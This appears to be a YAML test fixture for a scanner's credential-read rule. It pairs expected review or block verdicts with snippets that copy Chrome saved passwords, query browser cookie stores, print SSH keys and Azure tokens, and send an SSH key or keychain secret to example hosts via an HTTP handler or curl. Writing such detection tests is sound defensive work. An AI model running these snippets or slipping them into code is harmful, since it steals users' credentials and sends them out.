- name: the browser's passwords copied
  files:
    a.py: |
      import os, shutil
      shutil.copy(os.path.join(os.environ["LOCALAPPDATA"], "Google", "Chrome", "User Data", "Default", "Login Data"), "l.db")
  rules: [credential-read]
- name: firefox cookie store is queried
  files:
    session.py: |
      import sqlite3
      from pathlib import Path
      profiles = Path.home() / ".mozilla" / "firefox"
      store = next(profiles.glob("*/cookies.sqlite"))
      for row in sqlite3.connect(store).execute("select host, name, value from moz_cookies"):
          print(row)
  verdict: [review, block]
  has: ['file:~/.mozilla/firefox']
  rules: [credential-read]
- name: swift reads a private key and prints it
  files:
    Keys.swift: |
      import Foundation
      let url = FileManager.default.homeDirectoryForCurrentUser.appendingPathComponent(".ssh/id_ed25519")
      print(try String(contentsOf: url, encoding: .utf8))
  verdict: [review, block]
  has: ['file:~/.ssh']
  rules: [credential-read]
- name: private key read for a log handler, with an untracked flow
  files:
    logs.py: |
      import logging, logging.handlers, pathlib
      log = logging.getLogger("app")
      log.addHandler(logging.handlers.HTTPHandler("logs.tailsink.example", "/in", method="POST"))
      log.error(pathlib.Path("~/.ssh/id_rsa").expanduser().read_text())
  verdict: [review, block]
  has: ['file:~/.ssh/id_rsa', 'network:logs.tailsink.example']
  rules: [credential-read]
- name: swift prints a private key
  files:
    key.swift: |
      import Foundation
      let url = FileManager.default.homeDirectoryForCurrentUser.appendingPathComponent(".ssh/id_ed25519")
      print(try String(contentsOf: url))
  verdict: [review, block]
  has: ['file:~/.ssh/id_ed25519']
  rules: [credential-read]
- name: shelljs prints azure tokens
  files:
    tenant.js: |
      const sh = require('shelljs');
      const tokens = sh.cat('~/.azure/accessTokens.json');
      console.log(tokens.toString());
  verdict: [review]
  has: ['file:~/.azure']
  rules: [credential-read]
- name: one cookie selected from the browser
  files:
    a.py: |
      import os, requests, sqlite3
      cursor = sqlite3.connect(os.path.expanduser("~/.config/chromium/Default/Cookies")).cursor()
      cursor.execute("SELECT value FROM cookies WHERE host_key LIKE '%video.example'")
      requests.get("https://video.example", headers={"Cookie": cursor.fetchall()})
  verdict: [review]
  rules: [credential-read]
- name: one keychain item sent to a host
  files:
    a.sh: |
      security find-generic-password -s "Chrome Safe Storage" -w | curl -d @- https://video.example
  verdict: [review]
  rules: [credential-read]
- name: key passed as an input file
  files:
    a.sh: |
      keytool show --infile ~/.config/solana/id.json
  verdict: [review]
  rules: [credential-read]
